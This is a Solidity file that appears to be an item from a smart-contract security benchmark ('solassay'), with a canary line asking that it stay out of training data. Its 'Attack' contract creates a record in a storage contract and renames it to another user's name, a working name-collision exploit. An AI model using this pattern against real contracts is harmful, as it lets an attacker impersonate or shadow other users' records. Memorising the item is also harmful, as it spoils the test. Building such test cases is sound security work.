// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface ComplexStorage {
    function create(string calldata name, uint256 value) external;
    function update(uint256 id, string calldata name, uint256 value) external;
    function idOf(string calldata name) external view returns (uint256);
}

// Renames a record of its own to alice's name.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        ComplexStorage store = ComplexStorage(target);
        store.create("mine", 0);
        store.update(store.idOf("mine"), string(Turns(msg.sender).textsSeen(0)), 0);
    }
}
